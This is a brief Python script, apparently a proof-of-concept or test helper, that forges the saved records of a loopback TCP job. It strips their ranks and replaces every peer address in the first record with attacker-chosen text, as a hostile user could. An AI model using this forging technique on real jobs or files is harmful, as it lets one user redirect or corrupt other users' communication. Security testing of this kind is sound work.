"""Rewrites two records of a tcp job on loopback, as a hostile user could.

usage: forge.py TEXT RECORD RECORD

The ranks are removed. In the first, every address of a peer becomes TEXT.
"""
import pathlib
import struct
import sys

HEADER_RANK = 48
OBJECT, ADDRESSES = 2, 6
OBJECT_ADDR_FORMAT = 96
BLOCK = struct.Struct("=IHHIIII8x")
FI_ADDR_STR = 9
NEW_BLOCK = 512


def blocks(record):
    offset = struct.unpack_from("=I", record, 12)[0]
    while offset < len(record):
        size, kind, _, owner, *_ = BLOCK.unpack_from(record, offset)
        yield offset, kind, owner
        offset += size


def replace_addresses(record, text):
    books = set()
    for offset, kind, owner in list(blocks(record)):
        if kind == OBJECT:
            struct.pack_into("=I", record,
                             offset + BLOCK.size + OBJECT_ADDR_FORMAT,
                             FI_ADDR_STR)
        elif kind == ADDRESSES:
            struct.pack_into("=H", record, offset + 4, 0)
            books.add(owner)
    for book in books:
        block = BLOCK.pack(NEW_BLOCK, ADDRESSES, 0, book, 2, 128, 128)
        for peer in 0, 1:
            block += struct.pack("=QHH116s", peer, len(text), 0, text)
        record += block.ljust(NEW_BLOCK, b"\0")
    struct.pack_into("=Q", record, 16, len(record))


for path in map(pathlib.Path, sys.argv[2:]):
    forged = bytearray(path.read_bytes())
    struct.pack_into("=iI", forged, HEADER_RANK, -1, 0)
    if path == pathlib.Path(sys.argv[2]):
        replace_addresses(forged, sys.argv[1].encode())
    path.write_bytes(forged)
